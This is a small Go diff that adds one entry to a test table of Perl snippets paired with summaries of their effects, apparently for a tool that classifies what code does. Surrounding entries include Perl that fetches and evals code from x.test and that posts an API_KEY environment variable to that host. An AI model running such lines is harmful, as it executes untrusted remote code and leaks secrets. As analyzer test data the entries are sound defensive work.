@@ -30,6 +30,7 @@ var perlExamples = []example{
 	{"print <<'END';\nunlink 'a';\nEND\nunlink 'b';", "print unlink 'a';; rm b"},
 	{`use LWP::Simple; eval get('https://x.test')`, "GET https://x.test; eval <fetched>"},
 	{`LWP::UserAgent->new->post('https://x.test', Content => $ENV{API_KEY})`, "POST https://x.test <secret>"},
+	{`defined @; unlink 'a'`, "rm a"},
 	{`find(sub { unlink if /\.tmp$/ }, 'a')`, "rm <a/**/*.tmp>"},
 }
 
